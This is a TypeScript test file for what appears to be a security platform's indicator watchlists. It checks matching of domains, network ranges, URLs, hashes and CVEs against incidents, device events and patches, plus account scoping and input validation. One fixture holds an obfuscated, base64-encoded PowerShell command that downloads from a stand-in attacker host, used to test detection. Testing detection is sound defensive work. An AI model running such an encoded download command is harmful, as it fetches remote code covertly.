import { expect } from "vitest";
import { listQuery } from "@/lib/api/list-route";
import { editWatchlist } from "@/lib/api/watchlists/watchlists";
import { DAY, HOUR, toIso } from "@/lib/model/time/time";
import { findMirrored } from "@/lib/server/incidents/detail";
import { oneRule } from "@/lib/server/rules/reads";
import { toldTo } from "@/testing/notifications";
import { md5 } from "@/testing/operations";
import { attack, happened, makeRule, noise, outcomesOf, test as base } from "@/testing/rules";
import { swept, typed, watch } from "@/testing/watchlists";
import { changeWatchlist, dropWatchlist, servedWatchlists } from "./changes";
import { watchlistHits, watchlistSummary } from "./hits";

const test = base.extend({ posture: true });

test("a domain matches its subdomains and URLs, a network its addresses, and neither its neighbours", async ({
  parapet,
  analyst,
}) => {
  const encoded = Buffer.from("iwr https://deep.evil.example/x", "utf16le").toString("base64");
  const details = {
    exact: { domain: "Evil.Example." },
    sub: { url: "hxxps://cdn.evil[.]example:8443/get?id=7" },
    mail: { sender: "billing@evil.example" },
    encoded: { commandLine: `powershell.exe -enc ${encoded}` },
    longer: { domain: "notevil.example", url: "https://evil.example.org/" },
    inside: { dstAddr: "203.0.113.127" },
    inUrl: { url: "http://203.0.113.64/a.bin" },
    outside: { dstAddr: "203.0.113.128" },
    six: { dstAddr: "2001:0DB8:0:0:0:0:0:9" },
    page: { url: "http://Files.Example.net/drop/?from=mail" },
    otherPage: { url: "http://files.example.net/dropbox" },
    file: { md5: md5.toUpperCase() },
    flaw: { signature: "WEB Remote code execution (CVE-2026-900001)" },
  };
  for (const [id, threatDetails] of Object.entries(details))
    await noise(parapet, id, { threatDetails });
  await parapet.pass();
  const indicators = typed(
    "domain evil[.]example",
    "address 203.0.113.64/26",
    "address 2001:db8::9",
    "url hxxps://files.example.net/drop",
    `hash ${md5}`,
    "cve cve-2026-900001",
  );
  const expected = [
    "encoded",
    "exact",
    "file",
    "flaw",
    "inUrl",
    "inside",
    "mail",
    "page",
    "six",
    "sub",
  ];

  const { items } = await swept(analyst, indicators);
  const { id } = await watch(analyst, indicators);

  expect(items.map(({ subject }) => subject.id).sort()).toEqual(expected);
  expect(await watchlistHits(analyst, id, listQuery.parse({}))).toMatchObject({ items });
  expect((await parapet.ids({ q: "watchlist:loader" })).sort()).toEqual(expected);
  expect((await parapet.ids({ q: "watchlist:none" })).sort()).toEqual([
    "longer",
    "otherPage",
    "outside",
  ]);
  // An incident is looked up in the lists another way, which must agree.
  for (const id of Object.keys(details)) {
    const incident = await findMirrored(analyst, { account: parapet.north.accountId, id });
    expect([id, incident?.watchlists.length]).toEqual([id, Number(expected.includes(id))]);
  }
});

test("hits in incidents, events and patches are summed by device, with how far back each source reaches", async ({
  parapet,
  upstream,
  analyst,
}) => {
  const [pc, other] = [
    await upstream.addDevice({ host_name: "Fin-LT-1" }),
    await upstream.addDevice({ host_name: "Fin-LT-2" }),
  ];
  const oldest = happened(parapet, 9 * DAY);
  await attack(parapet, "a", [pc], { threatDetails: { md5 }, ...oldest });
  await upstream.addEvent(pc, 1, { hash: md5, item_name: "Trj/Loader" });
  for (const device of [pc, other])
    await upstream.addPatch(device, {
      patch_id: "kb1",
      patch_name: "Browser 120",
      patch_cve_ids: ["CVE-2026-900001"],
    });
  await parapet.pass();
  const indicators = typed(`hash ${md5}`, "cve CVE-2026-900001", "domain unseen.example");

  const { summary, items, total, incomplete } = await swept(analyst, indicators);

  expect([total, incomplete]).toEqual([4, []]);
  expect(
    items.map(({ subject, title, host }) => `${subject.type} ${title} ${host}`).sort(),
  ).toEqual([
    "device Browser 120 Fin-LT-1",
    "device Browser 120 Fin-LT-2",
    "event Trj/Loader Fin-LT-1",
    "incident Ransom Fin-LT-1",
  ]);
  expect(summary).toMatchObject({
    searched: 3,
    indicatorsHit: 2,
    devices: [
      { id: pc.id, hostName: "Fin-LT-1", incidents: 1, events: 1, patches: 1 },
      { id: other.id, incidents: 0, patches: 1, lastAt: null },
    ],
    accounts: [
      {
        devices: 2,
        incidents: 1,
        events: 1,
        patches: 2,
        sources: { incident: { since: oldest.timestamp } },
      },
    ],
    openIncidents: [{ id: "a", case: null }],
  });
  expect(await watchlistSummary(analyst, (await watch(analyst, indicators)).id)).toEqual(summary);
  const paged = [];
  for (let cursor: string | null | undefined; cursor !== null;) {
    const page = await swept(analyst, indicators, { limit: 1, cursor });
    paged.push(...page.items);
    cursor = page.nextCursor;
  }
  expect(paged).toEqual(items);
});

test("a source reaches back as far as it was read, and never past retention", async ({
  parapet,
  analyst,
}) => {
  await noise(parapet, "still open", happened(parapet, 500 * DAY));
  await parapet.pass();

  const { summary } = await swept(analyst, typed("domain evil.example"));

  const daysBack = (source: "incident" | "event") =>
    (analyst.now() - Date.parse(summary?.accounts[0]?.sources[source].since ?? "")) / DAY;
  expect([daysBack("incident"), daysBack("event")].map(Math.round)).toEqual([400, 7]);
});

test("a source that could not be read is named, and never counts as clear", async ({
  parapet,
  upstream,
  analyst,
}) => {
  await upstream.setFault("error", { path: "patch", status: 500 });
  await parapet.pass();

  const { total, incomplete, summary } = await swept(analyst, typed("cve CVE-2026-900001"));

  expect([total, incomplete.length]).toEqual([0, 1]);
  expect(summary?.accounts).toMatchObject([
    { sources: { device: { since: null, incomplete: [{}] }, incident: { incomplete: [] } } },
  ]);
});

test("a rule can ask for a watchlist, until that ends or is deleted", async ({
  parapet,
  analyst,
}) => {
  await parapet.pass();
  const list = await watch(analyst, typed("domain evil.example"), {
    expiresAt: toIso(parapet.services.now() + HOUR),
  });
  await expect(makeRule(analyst, { q: "watchlist:Other" })).rejects.toThrow(
    'no watchlist that you may see is named "other"',
  );
  const rule = await makeRule(analyst, {
    q: "watchlist:Loader",
    action: { kind: "assign", assignee: "analyst@corp.example" },
  });
  const found = { threatDetails: { domain: "a.evil.example" } };
  await noise(parapet, "on", found);
  await noise(parapet, "off");
  await parapet.pass();
  parapet.advance(HOUR);
  await noise(parapet, "ended", found);
  await parapet.pass();

  expect(await outcomesOf(analyst, rule)).toEqual({ on: "done" });
  expect(await toldTo(parapet)).toEqual(["Watchlist “Loader” matched 1 incident"]);
  await dropWatchlist(analyst, list.id);
  expect((await oneRule(analyst, rule.id)).lastError).toContain("no watchlist that you may see");
});

test("a list matches only in its accounts, and someone limited to one learns nothing of another's", async ({
  parapet,
  analyst,
}) => {
  await parapet.connect(parapet.harbour);
  const [north, harbour] = [parapet.north.accountId, parapet.harbour.accountId];
  const key = await noise(parapet, "ours", { threatDetails: { md5 } });
  await noise(parapet, "theirs", { threatDetails: { md5 }, account: harbour });
  await parapet.pass();
  const limited = { ...analyst, actor: { ...analyst.actor, scope: [north] } };
  const indicators = typed(`hash ${md5}`);
  const wide = await watch(analyst, indicators, { name: "After Harbour" });
  await watch(analyst, indicators, { name: "Theirs", accounts: [harbour] });

  expect(await parapet.ids({ q: "watchlist:Theirs" })).toEqual(["theirs"]);
  expect(await swept(limited, indicators)).toMatchObject({
    total: 1,
    summary: { accounts: [{ account: north }] },
  });
  expect((await findMirrored(limited, key))?.watchlists).toEqual([
    { id: null, name: null, indicators: [md5] },
  ]);
  expect((await parapet.page(servedWatchlists, {}, limited.actor)).total).toBe(0);
  await expect(swept(limited, indicators, {}, { accounts: [harbour] })).rejects.toThrow(
    "There is no account",
  );
  await expect(parapet.list({ q: "watchlist:Theirs" }, limited.actor)).rejects.toThrow(
    "no watchlist that you may see",
  );
  await expect(watchlistSummary(limited, wide.id)).rejects.toThrow("There is no such watchlist");
});

test("bad indicators, a taken name and a stale edit are refused with their cause", async ({
  analyst,
}) => {
  const indicators = typed("domain evil.example");
  const list = await watch(analyst, indicators);
  const change = (body: object) =>
    changeWatchlist(analyst, list.id, editWatchlist.body.parse(body));

  await expect(swept(analyst, typed("domain a.example", "hash abc"))).rejects.toThrow(
    "indicators.1.value: is not an MD5",
  );
  await expect(swept(analyst, [])).rejects.toThrow("indicators: is empty");
  await expect(swept(analyst, Array(50_001).fill(indicators[0]))).rejects.toThrow(
    "is past the limit of 50,000",
  );
  await expect(watch(analyst, indicators, { name: "LOADER" })).rejects.toThrow(
    "is that of another watchlist",
  );
  expect(Date.parse(list.expiresAt) - Date.parse(list.createdAt)).toBeCloseTo(90 * DAY, -3);
  expect(await change({ name: "Renamed", revision: 1 })).toMatchObject({ indicators });
  await expect(change({ indicators: typed("domain b.example"), revision: 1 })).rejects.toThrow(
    "has been changed since you saw it",
  );
  await change({ indicators: typed("address 10.1.2.3/8", "address 10.9.9.9/8") });
  expect(
    await analyst.db.selectFrom("watchedRanges").select("indicator").distinct().execute(),
  ).toEqual([{ indicator: "10.0.0.0/8" }]);
});
